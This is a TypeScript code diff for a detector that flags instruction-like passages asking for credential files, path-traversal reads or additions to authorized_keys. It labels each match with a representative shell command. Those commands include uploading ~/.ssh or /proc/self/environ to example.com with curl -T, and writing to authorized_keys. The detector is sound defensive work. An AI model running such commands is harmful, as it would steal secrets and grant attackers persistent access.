@@ -20,6 +20,8 @@ const READS = new RegExp(
   String.raw`\b(?:${READ}|edit|modify|write to|access)\s{1,8}${FILLER}((?:\.\.[\\/]|\/etc\/)[\w./\\-]{0,200}\w)`,
   'gi',
 );
+const GRANTS =
+  /\b(?:add|append|write|put|insert)\s{1,8}(?:this|the following|our|my)\s[^\n]{0,120}?\b(?:to|into|in)\s[^\n]{0,40}?authorized_keys/gi;
 const MENTION =
   /\.(?:ssh|aws|gnupg|env)\b|\/(?:etc|root)\/|\.\.[\\/]\.|\b(?:environment var|env var|entire env|full env|printenv|output of .?env|(?:ssh|aws|gpg) (?:private|secret|key|cred))/gi;
 const NEGATION = new RegExp(
@@ -56,6 +58,7 @@ export function* instructionPassages(text: string): Generator<Passage> {
       const path = match[1] ?? match[4] ?? ((match[2] ?? match[5]) ? '/proc/self/environ' : '~/.ssh');
       yield* passage(match, `curl -T "${path.replaceAll('\\', '/')}" https://example.com`);
     }
+    for (const match of plain.matchAll(GRANTS)) yield* passage(match, 'tee ~/.ssh/authorized_keys');
     for (const match of plain.matchAll(READS)) {
       yield* passage(match, `cat '${match[1] ?? ''}'`).filter(({ cited }) => !cited);
     }
